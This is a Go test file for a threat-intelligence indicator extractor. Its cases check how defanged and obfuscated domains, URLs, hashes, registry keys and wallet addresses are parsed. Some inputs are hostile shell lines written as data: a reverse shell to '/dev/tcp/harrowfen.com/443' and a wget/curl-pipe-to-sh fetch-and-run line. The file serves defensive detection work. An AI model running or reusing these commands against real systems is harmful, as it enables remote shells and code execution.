package scan

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

const (
	anMD5    = "0f3a9c5be1d74286ab90c3e7d5128f46"
	otherMD5 = "7d1e4b90c6a2f8357e0b9d4c1a6f2e83"
	aSHA1    = "b41c7e09d3a6f2581c9e47b0d6a3f85e2c7190ab"
	aSHA256  = anMD5 + otherMD5
)

// found returns every distinct match as "type value", without the hosts of URLs and addresses.
func found(text string) []string {
	var matches []string
	var host string
	Scan(text, nil, func(match Match) {
		if entry := match.Type + " " + match.Value; entry != host && !slices.Contains(matches, entry) {
			matches = append(matches, entry)
		}
		host = match.Host.Type + " " + match.Host.Value
	})
	return matches
}

// Each case is a text, and then exactly what it holds.
var cases = map[string][][]string{
	"defanging": {
		{"via mx[.]harrowfen(dot)net and 198{.}51{.}100{.}4", "domain mx.harrowfen.net", "ipv4 198.51.100.4"},
		{"harrowfen [dot] com, gale(.)harrowfen[ . ]org", "domain harrowfen.com", "domain gale.harrowfen.org"},
		{"harrowfen[[.]]com or harrowfen[.net or harrowfen.]org or harrowfen.[biz]", "domain harrowfen.com", "domain harrowfen.net", "domain harrowfen.org", "domain harrowfen.biz"},
		{"hXXps[://]harrowfen[.]com[:]8443[/]a", "url https://harrowfen.com:8443/a"},
		{"h__p://harrowfen.com/a meows://harrowfen.com/b hxxp//harrowfen[.]com/c", "url http://harrowfen.com/a", "url https://harrowfen.com/b", "url http://harrowfen.com/c"},
		{"http[s]://harrowfen.com/a [http]://harrowfen.com/b hxxp(:)//harrowfen.com/c", "url https://harrowfen.com/a", "url http://harrowfen.com/b", "url http://harrowfen.com/c"},
		{"ops{at}harrowfen{dot}io and a.b (@) harrowfen (.) io", "email ops@harrowfen.io", "email a.b@harrowfen.io"},
		{`host ^gale\.harrowfen\.com$ and C:\Users\me\.ssh\id`, "domain gale.harrowfen.com", `filepath C:\Users\me\.ssh\id`},
		{"2001:db8[:]5::1 and 192.0.2.[7]", "ipv6 2001:db8:5::1", "ipv4 192.0.2.7"},
	},
	"disguised disguises": {
		{"a-host［.］com、b-host[\u200b.]com、c-host&#91;.&#93;com、d&#64;d-host&#46;com、e<at>e-host[.]com", "domain a-host.com", "domain b-host.com", "domain c-host.com", "email d@d-host.com", "email e@e-host.com"},
		{"域名为gale。harrowfen。com。192.0.2.8也是，还有 风港[.]中国 和 바람[.]kr", "domain gale.harrowfen.com", "ipv4 192.0.2.8", "domain xn--j6w322g.xn--fiqs8s", "domain xn--4i2by9f.kr"},
		{`"hosts:\nharrowfen.com\t192.0.2.1\r\n" C:\new\tools.v2\run.exe`, "domain harrowfen.com", "ipv4 192.0.2.1", `filepath C:\new\tools.v2\run.exe`},
		{"sh -i >/dev/tcp/harrowfen.com/443 and 198.51.\n100.7 from pat.o'neil@harrowfen.ie", "domain harrowfen.com", "ipv4 198.51.100.7", "email pat.o'neil@harrowfen.ie"},
		{"A period (.) in the name, and the Terraform file main.tf, Setup.app and Win32/Agent.HK", "filename main.tf", "filename Setup.app"},
		{"Mutexes made:\n- first_lock1\n- SecondLock\nThen [HKEY_USERS\\A b\\C d]", "mutex first_lock1", "mutex SecondLock", `registry-key HKEY_USERS\A b\C d`},
	},
	"prose": {
		{"Meet me at noon (at the gate). The dot com era ended.It was fun.[1] See e.g. fig.3 or U.S. law."},
		{"It ran.To hide, it slept. Sizes were 1,024,3,5 and 1.5.2 and 3.14."},
		{"See harrowfen.com.The next day harrowfen.net-based lures came.", "domain harrowfen.com", "domain harrowfen.net"},
		{"It reads and/or writes I/O at 10 MB/s, 24/7, on 01/02/2025 via TCP/IP."},
		{"a-host.com/b-host.net and 192.0.2.1:53/udp", "domain a-host.com", "domain b-host.net", "ipv4 192.0.2.1"},
	},
	"ends of URLs": {
		{"(from https://harrowfen.com/a_(b)). Then <http://harrowfen.com/c>; or 'http://harrowfen.com/d'!", "url https://harrowfen.com/a_(b)", "url http://harrowfen.com/c", "url http://harrowfen.com/d"},
		{"_http://harrowfen.com/a_ **http://harrowfen.com/b** [x](http://harrowfen.com/c \"t\")", "url http://harrowfen.com/a", "url http://harrowfen.com/b", "url http://harrowfen.com/c"},
		{"wget http://192.0.2.1/x.sh;chmod +x x&&curl http://192.0.2.1/y|sh", "url http://192.0.2.1/x.sh", "url http://192.0.2.1/y"},
		{"http://a-host.com/a/@http://b-host.com/b/*http://c-host.com/;http://d-host.com/", "url http://a-host.com/a/", "url http://b-host.com/b/", "url http://c-host.com/", "url http://d-host.com/"},
		{"url,http://harrowfen.com/a?b=1,c2,2025", "url http://harrowfen.com/a?b=1"},
		{"HTTP://User:Pw@HARROWFEN.COM:81/Path;jsessionid=A?q=a,b", "url http://User:Pw@harrowfen.com:81/Path;jsessionid=A?q=a,b"},
		{`hxxp://harrowfen[.]com/a\_b.php?name=[your address]`, "url http://harrowfen.com/a_b.php?name="},
		{"从http://harrowfen.cn/下载/a.exe，然后到www.harrowfen.cn。", "url http://harrowfen.cn/下载/a.exe", "domain www.harrowfen.cn"},
		{"tcp://harrowfen.com:4444 stratum+tcp://pool.harrowfen.com:3333", "url tcp://harrowfen.com:4444", "url stratum+tcp://pool.harrowfen.com:3333"},
	},
	"wrappers": {
		{"https://l.facebook.com/l.php?u=https%3A%2F%2Fharrowfen.com%2Fa&h=1", "url https://l.facebook.com/l.php?u=https%3A%2F%2Fharrowfen.com%2Fa&h=1", "url https://harrowfen.com/a"},
		{"https://www.google.com/url?q=https://harrowfen.com/a&sa=D", "url https://www.google.com/url?q=https://harrowfen.com/a&sa=D", "url https://harrowfen.com/a"},
		{"https://urldefense.com/v3/__https://harrowfen.com/a*b__;Iw!!x$", "url https://urldefense.com/v3/__https://harrowfen.com/a*b__;Iw!!x$", "url https://harrowfen.com/a#b"},
	},
	"versions": {
		{"Builds 10.0.22.1 and 10.0.22.4 are affected, as is Acme Gateway 7.2.1.5 and earlier."},
		{"Upgrade to 3.1.0.12. Edge/120.0.1.1, ver. 2.0.0.1, OID 2.5.29.37, § 3.2.1.1, release 12.4.3.1"},
		{"4.2.1.3 Decryption\nassemblyVersion=\"1.2.3.4\" setup-5.1.0.2"},
		{"This version beacons to 5.2.136.90, Cloudflare 1.1.1.1 and the server 2.2.4.7.", "ipv4 5.2.136.90", "ipv4 1.1.1.1", "ipv4 2.2.4.7"},
		{"192.0.2.256 1.2.3.4.5 192.000.002.010", "ipv4 192.0.2.10"},
	},
	"files, code and hosts": {
		{"It unpacks photos.zip, runs setup.py and start.sh, and loads libx.so.", "filename photos.zip", "filename setup.py", "filename start.sh", "filename libx.so"},
		{"The domains update-check.zip and harrowfen.sh resolve; so does www.harrowfen.pl.", "domain update-check.zip", "domain harrowfen.sh", "domain www.harrowfen.pl"},
		{"The attachment invoice[.]zip holds a[.]exe and report.pdf.lnk", "filename invoice.zip", "filename a.exe", "filename report.pdf.lnk"},
		{`It saves "Annual Report 2025.docx" and runs "python tool.py".`, "filename Annual Report 2025.docx", "filename tool.py"},
		{"self.data = request.form; os.path.join(a); document.location.host; re.search(x); obj.id; e.target; Microsoft.Office"},
		{"WScript.Shell, System.Net.WebClient, com.android.chrome, Node.js, socket.io, response.body.data and self.config.app"},
		{"Detected as Win32/Agent.AB, HEUR:Trojan.Win32.Generic, Backdoor.Linux.Mirai.ba and W97M.Downloader.fm"},
		{"It talks to harrowfen.ru, harrowfen.xyz, cdn.harrowfen.cloud and harrowfen.co.uk.", "domain harrowfen.ru", "domain harrowfen.xyz", "domain cdn.harrowfen.cloud", "domain harrowfen.co.uk"},
		{"harrowfen.agency\n*.gale-wind.solutions\nHarrowfen.Com", "domain harrowfen.agency", "domain gale-wind.solutions", "domain harrowfen.com"},
		{"harrowfen.ca, harrowfen.nl, harrowfen.com.pl, harrowfen.co.za, harrowfen.com.np", "domain harrowfen.ca", "domain harrowfen.nl", "domain harrowfen.com.pl", "domain harrowfen.co.za", "domain harrowfen.com.np"},
		{"192.0.2.1.nip.io", "domain 192.0.2.1.nip.io", "ipv4 192.0.2.1"},
	},
	"typesetting": {
		{"har\u200drow\u00adfen\u2060.com o\ufb03ce\u2010x[.]net ｅｖｉｌ．ｏｒｇ", "domain harrowfen.com", "domain office-x.net", "domain evil.org"},
		{"mu\u0308nchen-bank[.]de and p\u0430ypa1.com", "domain xn--mnchen-bank-thb.de", "domain xn--pypa1-4ve.com"},
	},
	"addresses": {
		{"[2001:DB8::0:1]:443, IPv6:2001:db8::2, fe80::1%eth0, 2001:db8::/32, ::ffff:192.0.2.9", "ipv6 2001:db8::1", "ipv6 2001:db8::2", "ipv6 fe80::1", "cidr 2001:db8::/32", "ipv4 192.0.2.9"},
		{"12:30:45, Foo::Bad, a[::2], dead::beef, 2025:01:02:10:11:12, 20:01:0d:b8:aa:bb:cc:dd"},
		{"00-1A-2B-3C-4D-5E, 001a.2b3c.4d5f, 25-01-02-10-11-12", "mac 00:1a:2b:3c:4d:5e", "mac 00:1a:2b:3c:4d:5f"},
		{"192.0.2.0/24, 192.0.2.7/1, 192.0.2.8/33, 192.0.2.1\u2013192.0.2.9", "cidr 192.0.2.0/24", "url 192.0.2.7/1", "url 192.0.2.8/33", "ipv4 192.0.2.1", "ipv4 192.0.2.9"},
		{"AS 64501, ASN: 64502, (AS64503), AS400, AS WELL AS 20 MORE", "asn AS64501", "asn AS64502", "asn AS64503"},
	},
	"hashes": {
		{"md5=" + strings.ToUpper(anMD5) + ",SHA1" + aSHA1 + " /tmp/" + aSHA256 + ".bin", "md5 " + anMD5, "sha1 " + aSHA1, "filepath /tmp/" + aSHA256 + ".bin", "sha256 " + aSHA256},
		{anMD5 + "0 x" + anMD5 + " " + strings.Repeat("41", 16) + " 12345678901234567890123456789012"},
		{aSHA256[:22] + "\n" + aSHA256[22:44] + "\r\n  " + aSHA256[44:], "sha256 " + aSHA256},
		{"SHA256: " + aSHA256[:50] + "-\n" + aSHA256[50:], "sha256 " + aSHA256},
		{"SHA-512\n" + aSHA256 + "\n" + otherMD5 + anMD5, "sha512 " + aSHA256 + otherMD5 + anMD5},
		{"SHA-256\n" + aSHA256 + "\n" + otherMD5 + anMD5, "sha256 " + aSHA256, "sha256 " + otherMD5 + anMD5},
		{anMD5 + "\n" + otherMD5 + "\n" + aSHA1 + "\n" + anMD5[:8], "md5 " + anMD5, "md5 " + otherMD5, "sha1 " + aSHA1},
		{"| " + aSHA1[:25] + " | a.dll |\n| " + aSHA1[25:] + "           |       |", "sha1 " + aSHA1, "filename a.dll"},
		{anMD5[:16] + "\n" + anMD5[16:] + "\n" + otherMD5[:16] + "\n" + otherMD5[16:]},
		{"JA3S hashes:\n- " + anMD5 + "\nThe dropper is " + otherMD5, "ja3 " + anMD5, "md5 " + otherMD5},
		{"ssdeep 3:AXGBicFlgVNh:AXGH and 10:abcdefGHI:abc", "ssdeep 3:AXGBicFlgVNh:AXGH"},
	},
	"wrapped names": {
		{"from hxxp://harrowfen[.]com/a/very-\nlong/path.php?a=1&\n  b=2 today", "url http://harrowfen.com/a/very-long/path.php?a=1&b=2"},
		{"http://harrowfen.com/a/\nhttp://harrowfen.com/b/\ngale.harrowfen.net/c\nhttp://harrowfen.com/d/\nand then", "url http://harrowfen.com/a/", "url http://harrowfen.com/b/", "url gale.harrowfen.net/c", "url http://harrowfen.com/d/"},
		{"calls update-\nharrowfen\n[.]com and 198.51.100[.]\n7 and CVE-2024-\n12345", "domain update-harrowfen.com", "ipv4 198.51.100.7", "cve CVE-2024-12345"},
	},
	"host artifacts": {
		{`Sets HKEY_USERS\S-1-5-18\Control Panel\Desktop, hklm\Software\Policies\Microsoft\Windows Defender and exits`, `registry-key HKEY_USERS\S-1-5-18\Control Panel\Desktop`, `registry-key HKEY_LOCAL_MACHINE\Software\Policies\Microsoft\Windows Defender`},
		{`From C:\Temp to D:\Documents and Settings\<user>\My Notes.txt (or $env:TEMP\a.ps1).`, `filepath C:\Temp`, `filepath D:\Documents and Settings\<user>\My Notes.txt`, `filepath $env:TEMP\a.ps1`},
		{`"C:\Program Files\A B\a.exe /s" \\.\pipe\p1 \\192.0.2.1\s\b.dll \\x41\\x42`, `filepath C:\Program Files\A B\a.exe`, `filepath \\.\pipe\p1`, `filepath \\192.0.2.1\s\b.dll`, "ipv4 192.0.2.1"},
		{"In ~/Library/Application Support/x/a.plist; (/usr/lib/.b). GET /tmp/c HTTP/1.1", "filepath ~/Library/Application Support/x/a.plist", "filepath /usr/lib/.b"},
		{"The mutex is created. Mutex: Kx9_run\nCreateMutexW(NULL, FALSE, L\"one two\") and the `zz-top` mutex, Local\\Tq1.", "mutex Kx9_run", "mutex one two", "mutex zz-top", `mutex Local\Tq1`},
		{`with the user agent string "Updater v2" or Mozilla/4.0 (compatible; MSIE 6.0) Foo/1.2.3.4 in all requests`, "user-agent Updater v2", "user-agent Mozilla/4.0 (compatible; MSIE 6.0) Foo/1.2.3.4"},
		{"The User-Agent header is random. Mozilla fixed it."},
	},
	"ids and wallets": {
		{"cve_2021_44228, CVE 2017-0199, CVE-2020-12XX, CWE 079, attack.t1059.001, T1566/002, T0817, SM-T1100, T10590", "cve CVE-2021-44228", "cve CVE-2017-0199", "cwe CWE-79", "attack-id T1059.001", "attack-id T1566.002", "attack-id T0817"},
		{"1BitcoinEaterAddressDontSendf59kuE 1BitcoinEaterAddressDontSendf59kuF BC1QW508D6QEJXTDG4Y5R3ZARVARY0C5XW7KV8F3T4", "btc 1BitcoinEaterAddressDontSendf59kuE", "btc BC1QW508D6QEJXTDG4Y5R3ZARVARY0C5XW7KV8F3T4"},
		{"0x5aAeb6053F3E94C9b9A09f33669435E7Ef1BeAed 0x5AAeb6053F3E94C9b9A09f33669435E7Ef1BeAed", "eth 0x5aAeb6053F3E94C9b9A09f33669435E7Ef1BeAed"},
	},
}

func TestCases(t *testing.T) {
	for kind, ofKind := range cases {
		for n, c := range ofKind {
			t.Run(fmt.Sprint(kind, "/", n), func(t *testing.T) {
				if got := found(c[0]); !slices.Equal(got, c[1:]) {
					t.Errorf("%q\ngot  %q\nwant %q", c[0], got, c[1:])
				}
			})
		}
	}
}

func TestDefang(t *testing.T) {
	const text = "See https://a.harrowfen.com/x.php, ldap://192.0.2.1/a or me@harrowfen.org about a.exe."
	const want = "See hxxps://a.harrowfen[.]com/x.php, ldap[://]192.0.2[.]1/a or me@harrowfen[.]org about a.exe."
	if got := Defang(text); got != want || Defang(got) != want || !slices.Equal(found(got), found(text)) {
		t.Errorf("got %q", got)
	}
}
